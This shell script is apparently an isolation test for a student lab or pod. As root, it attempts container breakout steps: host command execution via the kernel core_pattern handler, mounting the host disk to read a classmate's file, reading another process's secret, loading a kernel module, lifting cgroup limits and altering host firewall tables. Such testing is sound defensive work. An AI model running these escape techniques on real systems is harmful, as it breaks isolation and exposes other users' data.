#!/bin/sh
# Tries, as root in a lab or a pod, what a student must not be able to do. The test looks at the
# host to see what got through.
# Usage: breakout.sh DISK_MAJOR DISK_MINOR CLASSMATE_FILE CLASSMATE_PID OWN_CGROUP MODULE_FILE
mkdir -p /tmp/proc /tmp/disk /tmp/cgroup
mount -t proc proc /tmp/proc

# The kernel runs its core dump handler, a line of at most 127 bytes, as the host's root.
on_host() {
  for proc in /proc /tmp/proc; do
    echo "|$*" >$proc/sys/kernel/core_pattern || continue
    sh -c 'ulimit -c unlimited; kill -SEGV $$'
    echo core >$proc/sys/kernel/core_pattern
    return
  done
}

mount -t devtmpfs devtmpfs /tmp/disk && umount /tmp/disk && echo devtmpfs
mknod /dev/host b "$1" "$2"
for disk in /dev/host /dev/vda; do
  head -c 1 $disk >/dev/null && echo disk
  mount -t ext4 $disk /tmp/disk && cat "/tmp/disk$3" && umount /tmp/disk
done
cat "$3" "/proc/$4/root/data/secret"

kill -USR1 "$4"
on_host /bin/kill -USR1 "$4"

busybox unxz <"$6" >/tmp/module.ko && busybox insmod /tmp/module.ko

for proc in /proc /tmp/proc; do echo 61 >$proc/sys/vm/swappiness; done

mount -t cgroup2 none /tmp/cgroup
for root in /sys/fs/cgroup /lab/sys/fs/cgroup /tmp/cgroup; do
  for limit in memory.max pids.max cpu.max cgroup.max.descendants; do echo max >$root/$limit; done
done
on_host /bin/systemctl set-property "$5" TasksMax=9999
busybox sh -c 'ulimit -Hl unlimited' && echo rlimit

for nft in nft 'chroot /lab nft' 'busybox nsenter -t 1 -n nft'; do $nft add table inet intruder; done
on_host /sbin/nft add table inet intruder
exit 0
